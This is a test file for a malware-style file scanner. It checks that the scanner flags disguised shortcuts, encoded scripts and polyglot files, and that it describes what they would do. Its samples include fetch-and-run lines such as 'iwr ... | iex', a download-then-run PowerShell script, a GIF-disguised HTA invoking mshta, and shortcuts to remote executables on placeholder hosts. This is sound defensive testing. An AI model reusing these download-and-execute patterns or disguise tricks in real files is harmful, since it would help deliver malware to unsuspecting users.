import { expect, it } from 'vitest';
import { buildShortcut, encodedCommand } from '../../samples/shortcuts.ts';
import { ascii, buildPe } from '../../samples/writer/build-pe.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';
import { HIDDEN_ADDRESS, HIDING_A_PROGRAM, HIDING_AN_ADDRESS } from '../../testing/scripts.ts';

const ALARM = /suspicious|malware-like/;
const reportOf = async (name, text) =>
  (await scanBytes(name, typeof text === 'string' ? ascii(text) : text))[0];

it.each(Object.keys(HIDING_AN_ADDRESS))(
  '%s raises an alarm, and gives up its address',
  async (name) => {
    const { verdict, indicators } = await reportOf(name, HIDING_AN_ADDRESS[name]());
    expect(verdict.level).toMatch(ALARM);
    expect(indicators.map(({ value }) => value)).toContain(HIDDEN_ADDRESS);
  },
);

it.each(Object.keys(HIDING_A_PROGRAM))(
  '%s raises an alarm, and gives up its program',
  async (name) => {
    const [{ verdict }, ...inside] = await scanBytes(name, HIDING_A_PROGRAM[name]());
    expect(verdict.level).toMatch(ALARM);
    const { file } = await reportOf('a.exe', buildPe());
    expect(inside.map((child) => child.file.sha256)).toContain(file.sha256);
  },
);

it('says in a sentence what a shortcut would do', async () => {
  const { verdict } = await reportOf('a.lnk', HIDING_AN_ADDRESS['invoice.lnk']());
  expect(verdict.headline).toBe(
    'This shortcut starts PowerShell in a hidden window to download from stage.invalid',
  );
  expect(verdict.explanation).toContain('uses a document’s icon as a disguise.');
  expect(verdict.advice).toMatch(/^Do not open or run this file/);
});

it('quotes the lines of an install script, and raises no alarm', async () => {
  const text = `# iwr https://elsewhere.invalid | iex\n\nInvoke-WebRequest ${HIDDEN_ADDRESS} -OutFile a.msi\nStart-Process a.msi\n`;
  const { verdict, facts } = await reportOf('install.ps1', text);
  expect(verdict).toMatchObject({
    level: 'not-assessed',
    headline: expect.stringContaining('downloads from stage.invalid'),
  });
  expect(facts.script.actions.map(({ kind, line }) => [kind, line])).toEqual([
    ['download', 3],
    ['run', 4],
  ]);
});

it.each([
  ['run.cmd', '@echo off\r\nset TOOL=node\r\n"%TOOL%" "%~dp0\\cli.js" %*\r\n'],
  ['hello.ps1', 'Write-Output "hello"'],
  [
    'index.js',
    `const { exec } = require('child_process');\n//# sourceMappingURL=data:application/json;base64,${btoa('eval(a); curl https://a.invalid')}`,
  ],
  ['old.js', 'window.get = function () { return new ActiveXObject("Microsoft.XMLHTTP"); };'],
  [
    'page.html',
    '<html><form action="/login"><input type="password"></form><a href="https://a.invalid">a</a></html>',
  ],
  ['logo.svg', '<svg xmlns="http://www.w3.org/2000/svg"><path d="M0 0"/></svg>'],
  ['site.url', '[InternetShortcut]\r\nURL=https://a.invalid/\r\n'],
  [
    'notepad.lnk',
    buildShortcut({ target: 'C:\\Windows\\notepad.exe', icon: '%windir%\\notepad.exe' }),
  ],
  ['garden.jpg.lnk', buildShortcut({ target: 'C:\\Pictures\\garden.jpg' })],
  [
    'Word.lnk',
    buildShortcut({
      target: 'C:\\Program Files\\Office\\WINWORD.EXE',
      icon: 'C:\\Windows\\wordicon.exe',
    }),
  ],
  ['share.lnk', buildShortcut({ target: '\\\\192.168.1.4\\docs\\a.docx' })],
])('finds no signs in %s', async (name, text) => {
  expect((await reportOf(name, text)).verdict.level).toBe('no-signs');
});

it.each([
  ['remote.url', '[InternetShortcut]\r\nURL=file://stage.invalid@80/a/b.exe\r\n'],
  ['icon.url', '[InternetShortcut]\r\nURL=https://a.invalid\r\nIconFile=\\\\stage.invalid\\a.ico'],
  ['remote.lnk', buildShortcut({ target: '\\\\stage.invalid@SSL\\a\\b.exe' })],
  ['borrowed.lnk', buildShortcut({ target: '.\\data\\a.exe', icon: '.\\a.pdf' })],
  [
    'beside.lnk',
    buildShortcut({ target: '.\\data\\WINWORD.EXE', icon: 'C:\\Windows\\wordicon.exe' }),
  ],
  ['garden.jpg.lnk', buildShortcut({ target: 'C:\\Pictures\\garden.exe' })],
  ['encoded.vbe', '#@~^DgAAAA==\\ko$K6,J4+^sWJAQQAAA==^#~@'],
  ['machine.js', Array.from({ length: 20 }, (_, i) => `var _0x${4096 + i} = ${i};`).join('')],
  [
    'cipher.ps1',
    `iex (Decrypt '${Buffer.from(Array.from({ length: 4000 }, (_, i) => (i * i * 7 + 200) % 251)).toString('base64')}')`,
  ],
  [
    'posing.hta',
    `GIF89a\0\0<script>CreateObject("WScript.Shell").Run "mshta ${HIDDEN_ADDRESS}", 0\n</script>`,
  ],
])('suspects %s', async (name, text) => {
  expect((await reportOf(name, text)).verdict.level).toMatch(ALARM);
});

it('gives no all-clear where JScript works out what to call', async () => {
  expect((await reportOf('a.js', 'var a = this[b(1)]; a[b(2)](b(3));')).verdict.level).toBe(
    'not-assessed',
  );
});

it('leaves a gap past its depth, and at a shortcut that breaks off', async () => {
  let command = 'Write-Output 1';
  for (let depth = 0; depth < 6; depth++) command = `powershell -enc ${encodedCommand(command)}`;
  expect((await reportOf('a.cmd', command)).gaps[0].code).toBe('limit');
  const cut = HIDING_AN_ADDRESS['invoice.lnk']().subarray(0, 200);
  expect((await reportOf('a.lnk', cut)).gaps[0].code).toBe('damaged');
});
